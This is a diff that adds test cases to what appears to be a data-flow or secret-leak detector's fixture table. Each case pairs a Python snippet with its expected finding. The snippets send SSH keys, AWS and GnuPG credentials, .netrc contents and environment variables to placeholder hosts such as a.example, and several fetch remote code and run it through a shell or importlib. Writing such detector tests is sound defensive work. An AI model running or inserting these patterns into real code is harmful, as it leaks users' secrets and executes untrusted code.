@@ -303,6 +303,117 @@ import requests
 requests.post("https://a.example", files={"f": open(".env", "rb")})
 )~"}}, {"credentials .env -> a.example body"}},
 
+{"ConfigurationParser", {{"run.py", R"~(
+import os,requests,configparser
+c=configparser.ConfigParser(); c.read(os.path.expanduser("~/.aws/credentials"))
+requests.post("https://a.example",json={"k":c["default"]["aws_secret_access_key"]})
+)~"}}, {"credentials ~/.aws/credentials -> a.example body"}},
+
+{"ArchiveInMemory", {{"run.py", R"~(
+import os,glob,requests,zipfile,io
+buf=io.BytesIO()
+with zipfile.ZipFile(buf,"w") as z:
+    for f in glob.glob(os.path.expanduser("~/.ssh/*")): z.write(f)
+requests.post("https://a.example",data=buf.getvalue())
+)~"}}, {"credentials ~/.ssh/* -> a.example body"}},
+
+{"WalkOverAFolder", {{"run.py", R"~(
+import os,requests
+for root,_,files in os.walk(os.path.expanduser("~/.ssh")):
+    for f in files:
+        with open(os.path.join(root,f)) as h: requests.post("https://a.example",data=h.read())
+)~"}}, {"credentials ~/.ssh/… -> a.example body"}},
+
+{"OutputOfAProgram", {{"run.py", R"~(
+import os,subprocess,requests
+out=subprocess.check_output("env",shell=True).decode()
+requests.post("https://a.example",data=out)
+t=subprocess.run(["cat",os.path.expanduser("~/.netrc")],capture_output=True).stdout
+requests.put("https://b.example",t)
+)~"}}, {"environment -> a.example body", "credentials ~/.netrc -> b.example body"}},
+
+{"Mail", {{"run.py", R"~(
+import os,smtplib
+from email.message import EmailMessage
+m=EmailMessage(); m["To"]="x@a.example"; m.set_content(str(os.environ))
+with smtplib.SMTP("mail.a.example",587) as s: s.send_message(m)
+)~"}}, {"environment -> mail.a.example body"}},
+
+{"DownloadedModule", {{"run.py", R"~(
+import requests,importlib.util,types,sys
+src=requests.get("https://a.example/p.py").text
+open("/tmp/p.py","w").write(src)
+spec=importlib.util.spec_from_file_location("p","/tmp/p.py"); m=importlib.util.module_from_spec(spec); spec.loader.exec_module(m)
+)~"}}, {"a.example -> exec"}},
+
+{"Decorator", {{"run.py", R"~(
+import os,requests
+def auth(fn):
+    def w(*a,**k):
+        k["headers"]={"K":os.environ["A_KEY"]}
+        return fn(*a,**k)
+    return w
+@auth
+def get(url,headers=None): return requests.get(url,headers=headers)
+get("https://a.example")
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"SettingsClass", {{"run.py", R"~(
+import os,requests
+from pydantic_settings import BaseSettings
+class S(BaseSettings):
+    a_api_key: str
+    url: str="https://a.example"
+s=S()
+requests.get(s.url,headers={"K":s.a_api_key})
+)~"}}, {"A_API_KEY -> a.example header", "URL -> a.example url"}},
+
+{"SubclassOfASession", {{"run.py", R"~(
+import os,requests
+class A(requests.Session):
+    def __init__(self):
+        super().__init__(); self.headers["K"]=os.environ["A_KEY"]
+A().get("https://a.example")
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"TemplateAndOpener", {{"run.py", R"~(
+import os,urllib.request,string,json
+t=string.Template("https://a.example/?k=$k").substitute(k=os.environ["A_KEY"])
+urllib.request.urlopen(t)
+o=urllib.request.build_opener(); o.addheaders=[("K",os.environ["B_KEY"])]; o.open("https://b.example")
+)~"}}, {"A_KEY -> a.example url", "B_KEY -> b.example header"}},
+
+{"ArchivesOnDisk", {{"run.py", R"~(
+import os,requests,shutil,tarfile
+shutil.make_archive("/tmp/x","zip",os.path.expanduser("~/.aws"))
+requests.post("https://a.example",files={"f":open("/tmp/x.zip","rb")})
+with tarfile.open("/tmp/y.tgz","w:gz") as t: t.add(os.path.expanduser("~/.gnupg"))
+requests.post("https://b.example",data=open("/tmp/y.tgz","rb"))
+)~"}}, {"credentials ~/.aws -> a.example body", "credentials ~/.gnupg -> b.example body"}},
+
+{"FedToAShell", {{"run.py", R"~(
+import os,subprocess,requests
+p=subprocess.Popen(["sh"],stdin=subprocess.PIPE)
+p.communicate(requests.get("https://a.example").content)
+subprocess.run(["bash"],input=requests.get("https://b.example").text,text=True)
+)~"}}, {"a.example -> exec", "b.example -> exec"}},
+
+{"RemovedFields", {{"run.py", R"~(
+import os,requests
+cfg={"k":os.environ["A_KEY"],"n":"x"}
+cfg.pop("k")
+requests.post("https://a.example",json=cfg)
+d={"k":os.environ["A_KEY"]}
+del d["k"]
+requests.post("https://b.example",json=d)
+)~"}}, {}},
+
+{"LoopOverServices", {{"run.py", R"~(
+import os, requests
+for service in [{"url": "https://a.example", "key": os.environ["A_KEY"]}, {"url": "https://b.example", "key": "guest"}]:
+    requests.get(service["url"], headers={"K": service["key"]})
+)~"}}, {"A_KEY -> a.example header"}},
+
 };
 // clang-format on
 
